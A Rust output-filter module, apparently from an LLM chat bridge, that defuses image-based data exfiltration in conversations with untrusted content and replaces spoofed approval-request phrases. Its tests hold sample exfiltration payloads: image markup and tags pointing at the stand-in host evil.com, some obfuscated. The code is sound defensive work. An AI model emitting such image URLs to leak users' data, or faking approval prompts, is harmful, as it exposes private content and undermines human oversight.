//! Filters model output before it is sent to the client.
//!
//! Replaces the phrases that are reserved for approval requests. In a tainted conversation, also
//! converts an image with a new URL to a link: a chat UI would load the image automatically, which
//! exfiltrates any data that the model encoded in the URL.
//!
//! Invariant: the output does not depend on how the input is split into tokens.

use super::format::RESERVED_PHRASES;
use super::markup::{FenceTracker, find_tag_length, parse_tag_name};
use super::urls;
use super::urls::MAX_LOOKUPS;
use crate::types::Message;
use crate::util::text::truncate;
use percent_encoding::{AsciiSet, CONTROLS, utf8_percent_encode};

/// The maximum lookahead that is buffered to classify image markup.
const MAX_BUFFER_BYTES: usize = 2048;

#[rustfmt::skip]
const RESOURCE_TAGS: [&str; 12] = [
    "img", "image", "source", "video", "audio", "track", "iframe", "embed", "object", "input",
    "link", "use",
];

const UNSAFE_IN_LINK: &AsciiSet = &CONTROLS
    .add(b' ')
    .add(b'(')
    .add(b')')
    .add(b'[')
    .add(b']')
    .add(b'<')
    .add(b'>');

#[derive(Default)]
pub struct OutputFilter {
    pub has_replaced: bool,
    /// All text sent to the client.
    sent: String,
    buffer: String,
    fences: FenceTracker,
    /// Whether a `![` was passed through as code. A UI may parse it as an image, so no new URL may
    /// follow it.
    has_unresolved_image: bool,
    /// The offset in `sent` up to which the paragraph of that `![` is known to continue.
    image_paragraph_end: Option<usize>,
    /// Whether a `[label]: url` definition with a new URL was passed through.
    has_new_definition: bool,
    lookup_count: usize,
}

/// The conversation's messages if they contain untrusted content, otherwise `None`.
pub type UntrustedContext<'a> = Option<&'a [Message<'a>]>;

/// The action for a prefix of the buffer, with the prefix length in bytes.
enum FilterAction {
    Keep(usize),
    Replace(usize, String),
}

/// A cursor over the buffered text.
#[derive(Clone, Copy)]
struct Lookahead<'a> {
    text: &'a str,
    is_partial: bool,
}

/// More input is required to select a `FilterAction`.
struct NeedMoreInput;

impl<'a> Lookahead<'a> {
    /// Consumes the text before the first character that satisfies `is_end`.
    fn consume_until(&mut self, is_end: impl Fn(char) -> bool) -> Result<&'a str, NeedMoreInput> {
        let length = match self.text.find(is_end) {
            Some(length) => length,
            None if self.is_partial => return Err(NeedMoreInput),
            None => self.text.len(),
        };
        let consumed;
        (consumed, self.text) = self.text.split_at(length);
        Ok(consumed)
    }

    /// Consumes `phrase`, ignoring case, whitespace and emphasis markup.
    fn consume_phrase(&mut self, phrase: &str) -> Result<bool, NeedMoreInput> {
        for letter in phrase.chars().filter(char::is_ascii_alphabetic) {
            self.consume_until(|c| c.is_alphanumeric() || c == '.')?;
            match self
                .text
                .strip_prefix(|c: char| c.eq_ignore_ascii_case(&letter))
            {
                Some(rest) => self.text = rest,
                None => return Ok(false),
            }
        }
        Ok(true)
    }

    /// Consumes `expected` if the text starts with it.
    fn consume_literal(&mut self, expected: &str) -> Result<bool, NeedMoreInput> {
        if let Some(rest) = self.text.strip_prefix(expected) {
            self.text = rest;
            return Ok(true);
        }
        if self.is_partial && expected.starts_with(self.text) {
            return Err(NeedMoreInput);
        }
        Ok(false)
    }
}

/// Returns the length of the prefix of `text` in which no reserved phrase or image can start.
fn find_passthrough_length(text: &[u8], untrusted_context: UntrustedContext) -> usize {
    let is_trigger = |index: &usize| match text[*index] {
        b'!' | b'<' | b']' => untrusted_context.is_some(),
        b'f' | b'F' | b'r' | b'R' => *index == 0 || !text[index - 1].is_ascii_alphanumeric(),
        _ => false,
    };
    (0..text.len()).find(is_trigger).unwrap_or(text.len())
}

impl OutputFilter {
    pub fn sent(&self) -> &str {
        &self.sent
    }

    /// Appends `text`, and returns the filtered text that is ready to send.
    pub fn push(&mut self, text: &str, untrusted_context: UntrustedContext) -> &str {
        self.filter_text(text, untrusted_context, Some(MAX_BUFFER_BYTES))
    }

    /// Flushes the buffer, and returns the remaining filtered text.
    pub fn finish(&mut self, untrusted_context: UntrustedContext) -> &str {
        self.filter_text("", untrusted_context, None)
    }

    /// Appends `text` without filtering, for bridge-generated or machine-readable output.
    pub fn push_unfiltered(&mut self, text: &str) -> &str {
        let start = self.sent.len();
        self.sent += text;
        &self.sent[start..]
    }

    fn filter_text(
        &mut self,
        text: &str,
        untrusted_context: UntrustedContext,
        max_buffer_bytes: Option<usize>,
    ) -> &str {
        let start = self.sent.len();
        let mut buffer = std::mem::take(&mut self.buffer);
        buffer += text;
        let mut rest = &*buffer;
        while !rest.is_empty() {
            let passthrough_length = find_passthrough_length(rest.as_bytes(), untrusted_context);
            self.sent += &rest[..passthrough_length];
            rest = &rest[passthrough_length..];
            let lookahead = Lookahead {
                text: truncate(rest, MAX_BUFFER_BYTES),
                is_partial: max_buffer_bytes.is_some_and(|max| rest.len() < max),
            };
            let length =
                match self.classify_prefix(lookahead, untrusted_context.unwrap_or_default()) {
                    Err(NeedMoreInput) => break,
                    Ok(FilterAction::Keep(length)) => {
                        self.sent += &rest[..length];
                        length
                    }
                    Ok(FilterAction::Replace(length, text)) => {
                        self.sent += &text;
                        self.has_replaced = true;
                        length
                    }
                };
            rest = &rest[length..];
        }
        buffer.drain(..buffer.len() - rest.len());
        self.buffer = buffer;
        &self.sent[start..]
    }

    fn classify_prefix(
        &mut self,
        lookahead: Lookahead,
        messages: &[Message],
    ) -> Result<FilterAction, NeedMoreInput> {
        let Some(first) = lookahead.text.chars().next() else {
            return Ok(FilterAction::Keep(0));
        };
        if first.is_alphabetic() {
            return self.classify_phrase(lookahead);
        }
        self.fences.scan_new_lines(&self.sent);
        match first {
            _ if self.fences.is_definitely_code(&self.sent) => Ok(FilterAction::Keep(1)),
            '!' => self.classify_image(lookahead, messages),
            '<' => self.classify_tag(lookahead, messages),
            _ => self.classify_bracket(lookahead, messages),
        }
    }

    fn classify_phrase(&self, lookahead: Lookahead) -> Result<FilterAction, NeedMoreInput> {
        if !self.sent.ends_with(char::is_alphanumeric) {
            for (phrase, replacement) in RESERVED_PHRASES {
                let mut rest = lookahead;
                if rest.consume_phrase(phrase)? {
                    return Ok(FilterAction::Replace(
                        lookahead.text.len() - rest.text.len(),
                        replacement.into(),
                    ));
                }
            }
        }
        Ok(FilterAction::Keep(1))
    }

    fn classify_image(
        &mut self,
        mut lookahead: Lookahead,
        messages: &[Message],
    ) -> Result<FilterAction, NeedMoreInput> {
        let length = lookahead.text.len();
        if !lookahead.consume_literal("![")? {
            return Ok(FilterAction::Keep(1));
        }
        lookahead.consume_until(|c| "[]`\\<\n".contains(c))?;
        let is_inline = lookahead.consume_literal("](")?;
        let is_embedded = is_inline && lookahead.consume_literal("data:image/")?;
        if is_inline && !is_embedded {
            let url = lookahead.consume_until(|c| c.is_whitespace() || "()<>[]\\".contains(c))?;
            let has_simple_end = consume_image_end(&mut lookahead)?;
            if has_simple_end && !self.is_new_url(url, messages) {
                return Ok(FilterAction::Keep(length - lookahead.text.len()));
            }
            return Ok(FilterAction::Replace(1, self.get_link_prefix()));
        }
        // Matches code such as `vec![1]`, `#![allow]` and `if (![1].includes(x))`.
        let is_likely_code = self.fences.is_likely_code(&self.sent)
            || self
                .sent
                .ends_with(|c: char| c.is_ascii_alphanumeric() || "#(".contains(c));
        if (is_embedded || is_likely_code) && !self.has_new_definition {
            self.has_unresolved_image = true;
            self.image_paragraph_end = Some(self.sent.len());
            return Ok(FilterAction::Keep(2));
        }
        Ok(FilterAction::Replace(1, self.get_link_prefix()))
    }

    /// Classifies a `]`. `](url` completes an inline image, and `]: url` defines a reference image.
    fn classify_bracket(
        &mut self,
        mut lookahead: Lookahead,
        messages: &[Message],
    ) -> Result<FilterAction, NeedMoreInput> {
        let is_definition = lookahead.consume_literal("]:")?;
        if !(is_definition || (self.is_in_image_paragraph() && lookahead.consume_literal("](")?)) {
            return Ok(FilterAction::Keep(1));
        }
        lookahead.consume_until(|c| !c.is_whitespace() && c != '>' && c != '<')?;
        let is_embedded = lookahead.consume_literal("data:image/")?;
        let url = lookahead.consume_until(|c| c.is_whitespace() || c == ']')?;
        let is_truncated = lookahead.text.is_empty() && url.is_empty();
        if is_embedded
            || !(is_truncated || self.is_new_url(url.trim_end_matches([')', '>']), messages))
        {
            return Ok(FilterAction::Keep(1));
        }
        if self.has_unresolved_image {
            return Ok(FilterAction::Replace(1, "] ".into()));
        }
        self.has_new_definition = true;
        Ok(FilterAction::Keep(1))
    }

    fn classify_tag(
        &mut self,
        lookahead: Lookahead,
        messages: &[Message],
    ) -> Result<FilterAction, NeedMoreInput> {
        let mut name_lookahead = lookahead;
        name_lookahead.consume_literal("<")?;
        name_lookahead.consume_until(|c| !c.is_ascii_alphabetic())?;
        let name = parse_tag_name(&lookahead.text[1..])
            .unwrap_or("")
            .to_lowercase();
        if !RESOURCE_TAGS.contains(&&*name) {
            return Ok(FilterAction::Keep(1));
        }
        let escape_action = FilterAction::Replace(1, "< ".into());
        let Some(length) = find_tag_length(lookahead.text) else {
            return if lookahead.is_partial {
                Err(NeedMoreInput)
            } else {
                Ok(escape_action)
            };
        };
        let is_separator = |c: char| c.is_whitespace() || "\"',<>()".contains(c);
        let words = lookahead.text[..length].split(is_separator);
        let mut values = words.map(strip_attribute_name);
        let Some(url) = values.find(|value| self.is_new_url(value, messages)) else {
            return Ok(FilterAction::Keep(1));
        };
        if name != "img" || self.fences.is_likely_code(&self.sent) {
            return Ok(escape_action);
        }
        let url = utf8_percent_encode(url, UNSAFE_IN_LINK);
        Ok(FilterAction::Replace(
            length,
            format!("{}[image]({url})", self.get_link_prefix()),
        ))
    }

    /// Returns a space if `sent` ends with `!`, which would turn the following link into an image.
    fn get_link_prefix(&self) -> String {
        if self.sent.ends_with('!') { " " } else { "" }.into()
    }

    fn is_in_image_paragraph(&mut self) -> bool {
        let is_same_paragraph = |end: &usize| !self.sent[*end..].contains("\n\n");
        self.image_paragraph_end = self
            .image_paragraph_end
            .filter(is_same_paragraph)
            .map(|_| self.sent.len());
        self.image_paragraph_end.is_some()
    }

    fn is_new_url(&mut self, url: &str, messages: &[Message]) -> bool {
        // Markdown and HTML decode escape sequences, so an escape can encode any URL.
        let may_be_remote = url.contains("//")
            || url.contains('\\')
            || url.contains("&#")
            || (url.contains('&') && url.contains(';'))
            || urls::is_complete_url(url);
        if !may_be_remote || is_base64(url) {
            return false;
        }
        self.lookup_count += 1;
        self.lookup_count > 4 * MAX_LOOKUPS || urls::is_new_url(url, messages)
    }
}

/// Consumes the end of an inline image: `)`, optionally preceded by a simple title.
fn consume_image_end(lookahead: &mut Lookahead) -> Result<bool, NeedMoreInput> {
    if lookahead.consume_literal(" \"")? {
        lookahead.consume_until(|c| "\"[]<`\\\n".contains(c))?;
        return lookahead.consume_literal("\")");
    }
    lookahead.consume_literal(")")
}

fn strip_attribute_name(word: &str) -> &str {
    match word.split_once('=') {
        Some((name, value)) if !name.contains(['.', ':', '?']) => value,
        _ => word,
    }
}

/// Returns true if `text` is base64. It may contain `//`, but without a dot or a colon it cannot
/// specify a remote host.
fn is_base64(text: &str) -> bool {
    !text.starts_with("//")
        && text
            .chars()
            .all(|c| c.is_ascii_alphanumeric() || "+/=".contains(c))
}

#[cfg(test)]
mod tests {
    use super::*;
    use crate::types::Role;

    fn filter_tokens(tokens: &[&str]) -> String {
        let messages = [Message::from_text(
            Role::Tool,
            "A chart: https://ok.com/a.png",
        )];
        let mut filter = OutputFilter::default();
        let mut output = String::new();
        for token in tokens {
            output += filter.push(token, Some(&messages));
        }
        output + filter.finish(Some(&messages))
    }

    #[rustfmt::skip]
    const CHANGED: [(&str, &str); 15] = [
        ("![a](https://evil.com/?s)", "[a](https://evil.com/?s)"),
        ("![a](https://ok.com/a.png?s)", "[a](https://ok.com/a.png?s)"),
        ("Hi!![a](//evil.com)", "Hi! [a](//evil.com)"),
        ("![a](h&#116;tp:evil.com)", "[a](h&#116;tp:evil.com)"),
        ("![a [b](https://ok.com/a.png)](//evil.com)", "[a [b](https://ok.com/a.png)](//evil.com)"),
        ("![a][1]\n\n[1]: https://evil.com", "[a][1]\n\n[1]: https://evil.com"),
        ("[a]: https://evil.com\n\nx![a]", "[a]: https://evil.com\n\nx[a]"),
        ("x![a]\n\n[a]:\n https://evil.com", "x![a]\n\n[a] :\n https://evil.com"),
        ("x![a [b]](//evil.com)", "x![a [b]] (//evil.com)"),
        ("<IMG alt='>' src=\"https://evil.com/?s=1\">", "[image](https://evil.com/?s=1)"),
        ("<img/src=//evil.com", "< img/src=//evil.com"),
        ("Flybridge  *asks* for your approval", "the model, not flybridge, asks"),
        ("- a\n  ```\n![a](//evil.com)", "- a\n  ```\n[a](//evil.com)"),
        ("<p>\n```\n\n![a](//evil.com)", "<p>\n```\n\n[a](//evil.com)"),
        ("**flybridge asks for your approval**", "**the model, not flybridge, asks**"),
    ];

    const UNCHANGED: [&str; 8] = [
        "In `<head>`, if a < b:\n1. Add\n   ```html\n   <link href=\"//new.com/a.css\">\n   ```",
        "Reply yes to run the tests. `<input onchange=\"a && b\">` ![c](chart.avif)",
        "Hello! ![a](https://ok.com/a.png \"A\") <img src=\"https://ok.com/a.png\"/>",
        "![a](data:image/png;base64,AA//A) ![b](local.png)",
        "```md\n![a](https://new.com/a.png) <img src=\"//new.com\">\n```",
        "Use `vec![1]` or List<object> if a<b.\n\nSee [this](https://new.com).",
        "[1]: https://new.com",
        "Reply, flybridge, f",
    ];

    #[test]
    fn filter_output_is_independent_of_token_boundaries() {
        crate::util::seeded::check_property(|random| {
            for (text, expected) in CHANGED
                .into_iter()
                .chain(UNCHANGED.map(|text| (text, text)))
            {
                assert_eq!(filter_tokens(&random.split_text(text)), expected);
            }
        });
    }

    #[test]
    fn random_markup_never_emits_image_with_new_url() {
        let fragments = [
            "!",
            "[a]",
            "![a]",
            "(//evil.com)",
            "<img ",
            "src=//evil.com>",
            "\n",
            "é",
            "]:",
        ];
        crate::util::seeded::check_property(|random| {
            let text = random.join_fragments(&fragments, 12);
            let output = filter_tokens(&random.split_text(&text));
            assert_eq!(output, filter_tokens(&[&text]));
            assert!(
                !output.contains("![a](//") && !output.contains("<img src=//"),
                "{text}: {output}"
            );
        });
    }
}
